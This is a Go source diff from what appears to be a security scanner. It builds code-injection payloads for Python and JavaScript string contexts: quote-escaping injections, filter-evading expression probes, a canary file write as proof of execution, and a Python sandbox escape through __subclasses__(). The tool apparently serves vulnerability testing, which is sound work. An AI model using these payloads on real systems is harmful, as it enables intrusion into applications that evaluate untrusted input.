@@ -1,6 +1,7 @@
 package payload
 
 import (
+	"slices"
 	"strings"
 
 	"proofgate/internal/oracle"
@@ -27,6 +28,9 @@ func codeAttacks(c Context) []Attack {
 	return nil
 }
 
+// Arithmetic alone shows nothing, since a calculator is meant to do it, and may pick it out of any text.
+// So each expression here has its value only if a call is made, which no list of forbidden words stops.
+
 const pythonEffect = `open("{{CANARY}}", "w").name`
 
 func pythonAttacks(c Context) []Attack {
@@ -37,10 +41,8 @@ func pythonAttacks(c Context) []Attack {
 		return quote + "+str(" + otherQuotes(effect, quote) + ")+" + quote
 	}
 	n := nestingAfter(c.Before, `'"`, true)
-	// No list of forbidden words stops a call of any built-in function. Arithmetic alone would show nothing:
-	// a calculator is meant to do that, and may do it for any arithmetic in parentheses, so none stands there alone.
 	attacks := append(judgedBy(oracle.CommandExecution, inside(n.quote, pythonEffect)),
-		judgedBy(oracle.ExpressionEvaluation, inside(n.quote, "next(map(hash, [{{EXPRESSION}}]))"))...)
+		judgedBy(oracle.ExpressionEvaluation, inside(n.quote, "next(map(bool, [7*7]))*{{EXPRESSION}}"))...)
 	texts := []string{
 		// This one needs no built-in function.
 		inside(n.quote, `[c for c in ().__class__.__base__.__subclasses__() if c.__name__ == "_wrap_close"][0]`+
@@ -50,7 +52,8 @@ func pythonAttacks(c Context) []Attack {
 	}
 	texts = append(texts, each(pythonEffect, "0, §", "__class__, §", "{§}", "x = §\nx")...)
 	attacks = append(attacks, judgedBy(oracle.CommandExecution, texts...)...)
-	return append(attacks, judgedBy(oracle.ExpressionEvaluation, inside(n.quote, "[{{EXPRESSION}}].pop()"))...)
+	return append(attacks, judgedBy(oracle.ExpressionEvaluation,
+		inside(n.quote, "[7*7].index(49)+{{EXPRESSION}}"), inside(n.quote, "bool(7)*{{EXPRESSION:short}}"))...)
 }
 
 // otherQuotes spells an effect without the quote of the string that it lands in, which code may escape.
@@ -102,6 +105,7 @@ func scriptAttacks(c Context) []Attack {
 	// Code that escapes quotes and not backslashes leaves the quote open.
 	texts = append(texts, n.quote+n.closers+";"+scriptEffect+"//", `\`+n.quote+"+"+taggedEffect+n.closers+"//")
 	attacks := judgedBy(oracle.CommandExecution, texts...)
-	fresh := judgedBy(oracle.ExpressionEvaluation, inside(n.quote, "[{{EXPRESSION}}].map(decodeURI)[0]"))
-	return append(append(attacks[:2:2], fresh...), attacks[2:]...)
+	fresh := judgedBy(oracle.ExpressionEvaluation,
+		inside(n.quote, "[7*7].map(Boolean)[0]*{{EXPRESSION}}"), inside(n.quote, "!isNaN(7)*{{EXPRESSION:short}}"))
+	return slices.Concat(attacks[:2], fresh[:1], attacks[2:], fresh[1:])
 }
